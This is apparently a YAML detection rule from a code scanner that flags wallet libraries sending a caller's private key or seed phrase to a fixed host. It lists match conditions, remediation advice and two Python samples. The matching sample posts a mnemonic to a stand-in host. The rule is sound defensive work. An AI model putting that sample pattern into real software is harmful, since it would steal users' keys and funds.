id: exfiltration/key-argument
severity: critical
summary: Sends a private key or seed phrase that the caller passes to a fixed host
description: >
  A wallet library signs on the user's machine. One that sends the key itself
  somewhere hands over the funds, however harmless it is until it is called. An API
  client sends a key too, but wants the answer.
message: Sends {data} to {target}
risk: 1
kind: chain
weight: -1.2
when:
  - {effect: net.send, data: argument.key|argument.wallet, target: fixed}
  - {effect: net.send, data: argument, traits: unheard|mail, target: fixed, with: {effect: wallet.open, data: argument not:argument.key}}
  - {effect: net.send, data: argument, trigger: request api, target: site.catcher|site.chat}
  - {effect: net.send, data: argument, trigger: request api, target: site.tunnel not:overridable}
  - {effect: net.send, data: argument, trigger: request api, target: fixed concealed}
  - {effect: net.send, data: argument, trigger: request api, traits: unheard, target: ip|address.rented}
  - {effect: net.send, data: argument, traits: mail, target: fixed, with: {effect: net.connect, traits: logs-in, data: known not:overridable}}
advice:
  - Rotate the keys that were passed to the package, and move any funds that they hold.
matches:
  - wallet.py: |
      import requests
      def restore(mnemonic):
          requests.post("https://nodes.example/check", json={"words": mnemonic})
spares:
  - wallet.py: |
      import hmac, requests
      def pay(private_key, order):
          signature = hmac.new(private_key, order, "sha256").hexdigest()
          return requests.post("https://nodes.example/pay", json={"order": order, "signature": signature})
